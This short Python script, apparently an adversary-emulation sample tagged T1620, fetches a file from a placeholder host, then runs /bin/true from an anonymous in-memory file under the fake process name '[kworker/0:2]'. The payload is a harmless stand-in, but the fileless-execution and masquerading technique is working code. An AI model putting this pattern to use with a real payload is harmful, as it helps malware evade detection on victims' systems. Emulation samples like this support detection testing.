#!/usr/bin/env python3
# T1620: fetches a stage, then runs a stand-in for it from memory.
import os
import sys
import urllib.request
from pathlib import Path

if not Path("/usr/lib/startup").is_dir():
    sys.exit(2)
urllib.request.urlopen("https://cdn.stage.example/a.bin", timeout=5).read()
fd = os.memfd_create("")
os.write(fd, Path("/bin/true").read_bytes())
os.execve(fd, ["[kworker/0:2]"], {})
